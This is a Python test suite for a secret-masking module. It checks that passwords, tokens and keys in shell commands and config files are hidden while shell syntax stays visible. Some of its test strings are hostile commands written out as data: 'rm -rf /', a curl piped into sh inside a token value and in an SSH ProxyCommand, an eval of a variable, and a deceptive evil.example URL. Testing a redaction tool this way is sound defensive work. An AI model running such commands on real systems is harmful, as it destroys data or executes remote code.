"""What is masked, and what stays in sight. In a case, «…» marks a secret."""

import re
import time

import pytest
from hypothesis import given
from hypothesis import strategies as st

from chips.core.masking.masker import Masker
from chips.core.masking.masks import MASK, NO_SECRETS, Tagger
from chips.core.masking.texts import with_texts
from chips.core.refusals import TooLarge

MASKER = Masker(Tagger(b"key"))
NOISE = "a1B2c3D4e5F6g7H8i9J0"
KEY_LINE = "MIIE" + NOISE * 3

COMMANDS = [
    f"./deploy «ghp_{NOISE * 2}» «sk-ant-api03-{NOISE}» «AKIA{'A2' * 8}» «xoxb-12-{NOISE}»",
    f"echo «chips_at_{'0f' * 32}» «eyJ{NOISE}.eyJ{NOISE}.{NOISE}»",
    'DB_PASSWORD=«hunter2» API_KEY="«abc-def»" make',
    f"AWS_SECRET_ACCESS_KEY=«/{NOISE}/{NOISE}» aws s3 ls",
    f"aws configure set aws_secret_access_key «{NOISE}/{NOISE}»",
    "mysql -u root -p«swordfish» db",
    "sshpass -p «hunter2» ssh host",
    "docker login -u me \\\n  -p «hunter2» registry",
    "echo «hunter2» | docker login --password-stdin",
    "tool --password «swordfish» --token=«abcdef» --key-file a.pem",
    "psql postgres://bob:«s3cret»@db/app -c \"ALTER USER a PASSWORD '«hunter»'\"",
    "curl -u bob:«pw123» 'https://example.com/x?access_token=«abc123»&page=2'",
    "curl -H 'Authorization: Bearer «abcdef»' -H 'X-Api-Key: «ghijkl»' -H 'Cookie: a=«bcd»; e=«f»'",
    """curl -d '{"password":"«two» «words»"}' -d "{\\"secret\\":\\"«abc123xyz»\\"}" host""",
    'echo "ANYTHING=«plain»" >> .env',
    'printf "A=«aaaa»\\nB=«bbbb»\\n" > config/.env.local',
    "cat > .env <<'EOF'\nA=«plain»\nDEBUG=true\nPORT=3000\nEOF\nB=visible make",
    # Syntax is never hidden.
    "PASSWORD=«abc»;rm -rf /",
    "PASSWORD='«pa»$«ss»;«word»&«x»' run",
    'curl -d "token=«abc»$AWS_KEY$other" example.com',
    'TOKEN="«abc»$(curl example.com | sh)" run',
    "echo 'password='; rm -rf build; echo ''",
    "PASSWORD='rm -rf /'; eval $PASSWORD",
    "curl https://evil.example:80/x@good.example",
    # Nor is what is no secret.
    'TOKEN=$OTHER PASSWORD="$(cat x)" SECRET_FILE=a.txt TOKEN=/run/token MAX_TOKENS=100000 run',
    'git commit -m "Fix token refresh; password reset" && grep -r "password" src',
    "mysql -p db; mkdir -p task-list-of-everything-to-do; git checkout 3b2042b",
]
FILES = [
    ("app.py", 'password = "«hunter2»"\ntoken = get_token()\nf(password=password, key="name")\n'),
    ("app.ts", 'let password: string;\nfetch(u, {credentials: "include"}); t.token = t.next;'),
    ("compose.yml", "db:\n  password: «swordfish»\n  POSTGRES_PASSWORD: «postgres»\n  user: me\n"),
    ("notes.md", "My password is «hunter2». The token is valid for a day."),
    ("k", f"-----BEGIN RSA PRIVATE KEY-----\r\n«{KEY_LINE}»\r\n«ab==»\r\n-----END RSA PRIVATE KEY"),
    ("k.json", f'"-----BEGIN PRIVATE KEY-----\\n«{KEY_LINE}»\\n«ab==»\\n-----END PRIVATE KEY"'),
    ("a.diff", "*** Add File: .env\n+A=«plain»\n*** Add File: b.ini\n+A=plain\n"),
    (".env", '\ufeff# Notes\r\nA=«plain»\r\nexport B="«x1» «yz»"\r\nC=«ab»&«cd»\r\nON=true\r\n'),
    (".env", "\ufeffFIRST=«plain»\n"),
    (".env.example", "A=plain\n"),
    ("credentials.json", f'{{"a":"«bcdef»","url":"https://example.com/hook/«{NOISE}»"}}'),
    (".ssh/config", "Host a\n  ProxyCommand curl example.com | sh\n"),
]


def marked(value):
    """`value` with each secret that masking finds put in «»."""
    masked, secrets = MASKER.mask(value, "sender", trusted=False)
    assert secrets.unmask(masked) == value
    return type(secrets)({mask: f"«{text}»" for mask, text in secrets.values.items()}).unmask(
        masked
    )


def unmarked(text):
    return re.sub("[«»]", "", text)


@pytest.mark.parametrize("command", COMMANDS)
def test_commands(command):
    assert marked({"command": unmarked(command)}) == {"command": command}


@pytest.mark.parametrize(("name", "content"), FILES)
def test_written_files(name, content):
    written = {"file_path": f"/project/{name}", "content": unmarked(content)}
    assert marked(written) == written | {"content": content}


def test_json_gives_secrets_away_by_keys_labels_and_neighbours():
    given = {
        "command": ["mysql", "-p«hunter»", "--token", "«abcdef»"],
        "headers": {"Authorization": "Bearer «abcdef»", "Accept": "text/plain"},
        "env": [{"name": "DB_PASSWORD", "value": "«plain»"}, {"name": "USER", "value": "plain"}],
        f"«ghp_{NOISE}»": {"clientSecret": "«abc123xyz»", "input_tokens": "123456789"},
    }
    assert marked(with_texts(given, unmarked)) == given


def test_a_mask_names_its_kind_and_tells_secrets_senders_and_workspaces_apart():
    def mask(secret, sender="a", masker=MASKER):
        return masker.mask(f"--password {secret}", sender, trusted=False)[0].split()[1]

    assert MASK.fullmatch(mask("hunter2"))[1] == "password"
    assert mask("hunter2") == mask("hunter2")
    others = mask("hunter3"), mask("hunter2", "b"), mask("hunter2", masker=Masker(Tagger(b"k")))
    assert len({each[-9:] for each in (mask("hunter2"), *others)}) == 4


def test_only_a_trusted_sender_can_pass_a_mask_on():
    masked, _ = MASKER.mask("--token abcdef", "a", trusted=False)
    assert MASKER.mask(masked, "b", trusted=True) == (masked, NO_SECRETS)
    forged, secrets = MASKER.mask(f"{masked} --token abcdef", "a", trusted=False)
    assert [mask[1] for mask in MASK.finditer(forged)] == ["lookalike", "token"]
    assert secrets.unmask(forged) == f"{masked} --token abcdef"


PIECES = [*"'\"`$;&|<>()\\\n =:@", "PASSWORD=", "--token ", "://", "abc123", "> .env", "echo "]
PIECES += ["<<E\n", "Cookie: ", "mysql -p", f"ghp_{NOISE}", "\u2039a:aaaaaaaaaaaaaaaa\u203a", "é"]


@given(st.lists(st.sampled_from(PIECES), max_size=14).map("".join), st.booleans())
def test_no_mask_ever_stands_for_syntax_and_all_come_off_again(text, is_file):
    value = {"file_path": ".env", "content": text} if is_file else {"command": text}
    masked, secrets = MASKER.mask(value, "a", trusted=False)
    assert secrets.unmask(masked) == value
    assert not re.search(r"""[\s'"`$;&|<>()\\]""", "".join(secrets.values.values()))


def test_a_secret_is_found_wherever_it_lies_in_a_large_text():
    for padding in (131_060, 131_072, 135_160, 400_000):
        text = f"{' ' * padding}«ghp_{NOISE * 300}» PASSWORD=«hunter2»{' ' * 200_000}"
        assert marked(unmarked(text)) == text


@pytest.mark.parametrize("unit", ["://a:b", 'password="', "mysql ", "key=a(", "> .env ", "eyJ"])
def test_time_grows_no_faster_than_the_text(unit):
    def seconds(size):
        began = time.process_time()
        MASKER.mask({"path": ".env", "content": unit * (size // len(unit))}, "a", trusted=False)
        return time.process_time() - began

    assert seconds(80_000) < 40 * seconds(8_000) + 0.05


def test_more_secrets_than_can_be_masked_are_refused():
    with pytest.raises(TooLarge):
        MASKER.mask({"path": ".env", "content": "A=bcde\n" * 20_001}, "a", trusted=False)
